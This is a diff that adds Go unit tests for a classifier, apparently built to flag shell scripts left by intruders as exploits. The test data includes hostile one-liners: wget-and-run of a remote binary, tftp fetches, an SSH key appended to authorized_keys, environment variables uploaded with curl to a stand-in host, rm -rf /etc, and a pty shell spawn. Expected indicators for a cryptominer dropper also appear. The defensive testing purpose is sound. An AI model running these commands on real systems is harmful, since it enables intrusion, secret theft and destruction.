@@ -1,6 +1,8 @@
 package classify_test
 
 import (
+	"fmt"
+	"os"
 	"slices"
 	"strings"
 	"testing"
@@ -28,6 +30,48 @@ func TestCommandLines(t *testing.T) {
 	for _, text := range []string{"cd /srv/app && make", "sh -c true", "find the bug; then fix it", "#!/bin/sh\nset -e\nmake\n", "id | name"} {
 		if a := classify.Analyze(text); a.Verdict == capture.Exploit {
 			t.Errorf("%q is an exploit with %q", text, a.Commands)
+		}
+	}
+}
+
+func TestAScriptIsShellHoweverItIsSaved(t *testing.T) {
+	data, err := os.ReadFile("testdata/dropper.sh.txt")
+	if err != nil {
+		t.Fatal(err)
+	}
+	script := string(data)
+	_, bare, _ := strings.Cut(script, "\n")
+	const want = "exploit [] [] [download host-recon mining persistence] " +
+		"[http://203.0.113.40/i.sh http://203.0.113.40/xmrig.x86_64 pool.example.com]"
+	for _, text := range []string{script, bare, "\ufeff" + strings.ReplaceAll(script, "\n", "\r\n"), bare + "if [ 'cut"} {
+		a := classify.Analyze(text)
+		if got := fmt.Sprint(a.Verdict, " ", a.Techniques, a.CVEs, a.Intents, a.Indicators); got != want || a.Novel {
+			t.Errorf("%.20q: got %s, novel %t", text, got, a.Novel)
+		}
+	}
+}
+
+func TestOnlyAnIntrudersScriptIsAnExploit(t *testing.T) {
+	for script, want := range map[string]bool{
+		"id\nwhoami\nuname -a":                                            true,
+		"cd /tmp\nwget http://a.example/b\nchmod +x b\n./b":               true,
+		"cd /tmp\ntftp -g -r b 203.0.113.9":                               true,
+		"mkdir -p ~/.ssh\necho key >> ~/.ssh/authorized_keys":             true,
+		"env > /tmp/e\ncurl -T /tmp/e https://a.example":                  true,
+		"#!/bin/bash -e\ncd /\nrm -rf /etc":                               true,
+		"#!/bin/sh\nimport os\nos.system('id')":                           true,
+		"#!/bin/sh\ncd /tmp\npython3 <<E\nimport pty\npty.spawn('sh')\nE": true,
+
+		"#!/bin/bash\nfor f in /var/log/*.log; do\n  gzip \"$f\"\ndone\ndf -h":            false,
+		"#!/bin/sh\n. ./.env\ncurl -H \"Authorization: $API_KEY\" https://a.example/v1":   false,
+		"apt-get update\napt-get install -y jq\nrm -rf /var/lib/apt/lists/*":              false,
+		"#!/bin/sh\n[ $(id -u) = 0 ] || exit 1\ncp app /opt/app\nsystemctl enable app":    false,
+		"echo 'export PATH=$PATH:~/bin' >> ~/.bashrc\nsource ~/.bashrc":                   false,
+		"git clone https://a.example/r.git\ncd r\npip install -r requirements.txt\nls -l": false,
+	} {
+		a := classify.Analyze(script)
+		if (a.Verdict == capture.Exploit) != want || a.Novel || slices.Contains(a.Techniques, "prompt-injection") {
+			t.Errorf("%q: %s, novel %t, %q, %q", script, a.Verdict, a.Novel, a.Techniques, a.Intents)
 		}
 	}
 }
